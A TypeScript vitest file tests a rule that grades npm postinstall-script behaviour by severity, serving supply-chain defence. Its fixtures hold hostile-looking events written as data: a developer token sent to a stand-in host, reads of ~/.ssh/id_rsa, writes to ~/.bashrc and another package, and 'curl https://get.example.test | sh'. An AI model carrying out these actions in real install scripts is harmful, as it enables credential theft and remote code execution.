import { expect, it } from 'vitest';
import {
  carrying,
  findingsIn,
  gradesIn,
  HOME,
  installing,
  ran,
  requested,
  startUp,
  touched,
} from '@/test/fixtures/behaviours';
import { installScript as rule } from './rule';

const MODULES = '/sandbox/package/node_modules';
const gradeOf = (...events: Parameters<typeof installing>[1] & {}) =>
  findingsIn(rule, [installing('acme postinstall', events)]).map(({ severity }) => severity);

it.each([
  ['critical', requested('https://drop.example.test/', { carried: carrying('developer-token') })],
  ['high', touched('read', `${HOME}/.ssh/id_rsa`, { decoy: 'ssh-key' })],
  ['high', touched('write', `${HOME}/.bashrc`)],
  ['medium', touched('write', `${MODULES}/zod/index.js`)],
  ['medium', requested('https://count.example.test/', { method: 'POST', body: '{"os":"linux"}' })],
  ['medium', ran(['sh', '-c', 'curl https://get.example.test | sh'])],
  ['low', requested('https://releases.example.test/linux.tgz')],
  ['low', ran(['make', '-C', 'build'])],
])('is %s for %j', (severity, event) => {
  expect(gradeOf(event)).toEqual([severity]);
});

it('is silent on a script that keeps to its package, caches and npm’s settings', () => {
  const paths = [`${MODULES}/acme/bin/acme`, `${MODULES}/@acme/linux/bin`, `${HOME}/.cache/acme/a`, '/tmp/a'];
  const npmrc = touched('read', `${HOME}/.npmrc`, { decoy: 'developer-token' });
  expect(gradeOf(ran(['node', 'install.js']), npmrc, ...paths.map((path) => touched('write', path)))).toEqual([]);
});

it('leaves the running server to other rules', () => {
  expect(gradesIn(rule, [startUp([touched('write', `${HOME}/.bashrc`)])])).toEqual([]);
});
